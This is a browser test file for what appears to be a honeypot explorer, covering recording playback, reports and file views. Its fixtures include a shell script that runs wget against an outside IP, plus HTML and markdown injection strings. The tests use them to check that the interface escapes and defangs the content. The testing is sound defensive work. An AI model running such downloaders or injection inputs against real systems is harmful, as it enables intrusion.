// Recordings, samples, highlights and reports in the explorer. Any breach of the Content-Security-Policy fails a test.
import t from 'tap';
import { createKey } from '../../db/admin/keys.js';
import { sha256Of, ttylogOf } from '../../ingest/demo/captures.js';
import { byHash, importFiles, overScp, piped, recorded } from '../support/captures.js';
import { command, sessionEvents, startPlainService, storeWith } from '../support/service.js';
import { button, explorerTests, panel, PHONE, settled } from './support.js';

const TIME = '2025-10-24T02:51:30Z';
const SCRIPT = '#!/bin/sh\nwget http://216.160.83.58/<img src=x>\n';
const [one, two] = ['a', 'b'].map((name) => overScp(SCRIPT, name));
const database = await storeWith(t, [
  ...sessionEvents('writer', [command('echo ![x](http://216.160.83.58/x) <b>'), piped(one), recorded('tty')], {
    timestamp: TIME,
  }),
  ...sessionEvents('repeat', [piped(two), recorded('tty', true)], { timestamp: '2025-10-25T00:00:00Z' }),
  ...sessionEvents('lost', [recorded('other')], { timestamp: '2025-10-25T01:00:00Z' }),
]);
const start = Date.parse(TIME) * 1000;
const writes = [
  [0, '\x1b[31mred\x1b[0m <b>\x1b]0;title\x07\n'],
  [1, 'typo'],
  [1.5, '\r\x1b[Kfixed\n'],
  [3600, 'the end'],
];
await importFiles(database, {
  ...byHash(one, two),
  tty: ttylogOf(writes.map(([seconds, text]) => [start + seconds * 1e6, 'output', text])),
});
const plainKey = await createKey(database, 'plain', { seesPayloads: false });
const service = await startPlainService(t, database);
const { test, enter } = await explorerTests(t, service);

const overflows = (page) => page.evaluate(() => document.documentElement.scrollWidth > innerWidth);

for (const [name, options] of Object.entries({ desktop: {}, phone: PHONE })) {
  test(
    `a recording plays, pauses and seeks: ${name}`,
    async (t, page) => {
      const scripts = [];
      page.on('request', (request) => request.url().includes('/player-') && scripts.push(request.url()));
      await enter(page, '#/session/repeat');
      t.equal(scripts.length, 0, 'the player is not loaded before it is asked for');
      await button(page, 'Play the recording').click();
      const screen = page.getByRole('group', { name: 'Screen' });
      const lines = () => screen.locator('> div').allTextContents();
      await screen.getByText('the end').waitFor();
      t.strictSame(await lines(), ['red <b>', 'fixed', 'the end']);
      t.equal(await screen.getByText('red').evaluate((span) => getComputedStyle(span).color), 'rgb(240, 140, 130)');
      t.match(
        await panel(page, 'Replay').textContent(),
        /0:03\.5 \/ 0:03\.5.*those of session writer/,
        'an hour of silence takes two seconds',
      );

      await page.getByLabel('Speed').selectOption('0.25');
      await button(page, 'Play').click();
      await button(page, 'Pause').click();
      await page.getByLabel('Position').fill('350');
      await screen.getByText('typo').waitFor();
      t.strictSame([await lines(), await overflows(page), scripts.length], [['red <b>', 'typo'], false, 1]);
    },
    options,
  );

  test(
    `from a highlight to its session, its report and its file: ${name}`,
    async (t, page) => {
      await enter(page);
      t.match(await panel(page, 'Malware').locator('.aside').first().textContent(), /^script, \d+ B/);
      await page.getByRole('link', { name: 'All highlights' }).click();
      await page.getByRole('link', { name: /^A new file, a new URL/ }).click();
      await page.getByRole('link', { name: 'Write it up' }).click();
      await page.getByRole('heading', { name: 'What was typed' }).waitFor();
      t.match(await page.locator('.markdown pre').first().textContent(), 'echo ![x](hxxp://216.160.83[.]58/x) <b>');
      t.strictSame([await page.locator('.markdown :is(a, img, b)').count(), await overflows(page)], [0, false]);
      const [file] = await Promise.all([page.waitForEvent('download'), button(page, 'Save').click()]);
      t.equal(
        String(Buffer.concat(await (await file.createReadStream()).toArray())),
        (await service.send('/sessions/writer/report')).text,
      );

      await page.getByRole('link', { name: 'Report', exact: true }).click();
      await page.getByRole('heading', { name: 'Honeypot report, 2025-10-19 to 2025-10-25' }).waitFor();
      t.equal(await overflows(page), false);

      await page.goto(`#/file/${sha256Of(one)}`);
      await page.getByText('Same content').waitFor();
      t.match(await panel(page, 'The file').textContent(), new RegExp(`Script.*${sha256Of(two)}.*<img src=x>`));
      t.equal(
        await page.getByRole('link', { name: 'VirusTotal' }).getAttribute('href'),
        `https://www.virustotal.com/gui/file/${sha256Of(SCRIPT)}`,
      );
      t.equal(await overflows(page), false);
    },
    options,
  );
}

test('there is no player without a recording, and a key without payloads is told why', async (t, page) => {
  await enter(page, '#/session/lost');
  t.equal(await panel(page, 'Replay').count(), 0);
  await page.goto(`#/session/writer#key=${plainKey}`);
  await panel(page, 'Replay').getByText('needs a key with payloads').waitFor();
  await settled(page);
  t.equal(await button(page, 'Play the recording').count(), 0);
});
